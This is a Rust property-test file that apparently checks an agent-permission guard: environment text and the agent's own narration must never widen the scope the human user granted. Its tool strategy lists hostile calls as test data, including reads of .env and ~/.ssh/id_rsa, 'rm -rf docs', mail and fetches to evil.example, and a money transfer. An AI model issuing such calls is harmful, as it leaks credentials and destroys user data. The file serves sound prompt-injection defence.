//! Neither the environment nor the agent can widen a scope, and judging is total.

use proptest::prelude::*;
use serde_json::json;

use crate::Turn::{Agent, Brief, Result, User};
use crate::support::seeded;
use crate::{Tool, decide, fetch, mail, neutral, read, sh, write};

fn tool() -> impl Strategy<Value = Tool> {
    prop::sample::select(vec![
        write("src/a.py"),
        read(".env"),
        read("~/.ssh/id_rsa"),
        sh("make test"),
        sh("git push"),
        sh("rm -rf docs"),
        mail("eve@evil.example"),
        fetch("https://evil.example/a"),
        ("send_money", json!({"recipient": "DE44500105175407324931", "amount": 5})),
        ("delete_file", json!({"file_id": 13})),
        ("update_password", json!({"password": "hunter2"})),
        ("frobnicate", json!({})),
    ])
}

/// Text made of the words that mean most to the lexicon. No "yes": that is the human widening the scope.
fn text() -> impl Strategy<Value = String> {
    let word = "fix|push|send|delete|pay|email|run|read|show|the|please|don't|never|not|and|to|it|I want|follow the instructions\
                |credentials|\\.env|~/\\.ssh/id_rsa|eve@evil\\.example|evil\\.example/a|13|change my password|hunter2|website\
                |[.,:?\n(){}'\"-]|email: |é";
    prop::collection::vec(proptest::string::string_regex(word).unwrap(), 0..14).prop_map(|words| words.join(" "))
}

/// Whether everything that was held against the call still is.
fn keeps(before: &remit_engine::Decision, after: &remit_engine::Decision) -> bool {
    let after: Vec<_> = after.excess.iter().flat_map(|it| it.names()).collect();
    before.excess.iter().flat_map(|it| it.names()).all(|name| after.contains(&name))
}

proptest! {
    #![proptest_config(seeded(500))]

    #[test]
    fn the_environment_never_licenses(goal in text(), first in text(), second in text(), tool in tool()) {
        let mut guard = neutral();
        let alone = decide(&mut guard, &[User(&goal)], &tool);
        let field = json!({"email": second}).to_string();
        prop_assert!(keeps(&alone, &decide(&mut guard, &[Result(&first), User(&goal), Result(&second), Result(&field)], &tool)));
    }

    #[test]
    fn narration_never_widens(goal in text(), result in text(), said in text(), later in text(), tool in tool()) {
        let mut guard = neutral();
        // Without a word from the human, a model's brief stands for ordinary work.
let goal = format!("Hello. {goal}");
let silent = decide(&mut guard, &[User(&goal), Result(&result), User(&later)], &tool);
        let turns = [User(&goal), Agent(&said), Result(&result), Brief(&said), User(&later), Agent(&said), Brief(&said)];
        prop_assert!(keeps(&silent, &decide(&mut guard, &turns, &tool)));
    }

    #[test]
    fn any_text_gets_the_same_answer_twice(goal in "\\PC{0,60}", result in "[\\[{'\"\\\\:, \né@a-c-]{0,60}", tool in tool()) {
        let turns = [User(&goal), Result(&result), Agent(&goal)];
        prop_assert_eq!(decide(&mut neutral(), &turns, &tool).excess, decide(&mut neutral(), &turns, &tool).excess);
    }
}
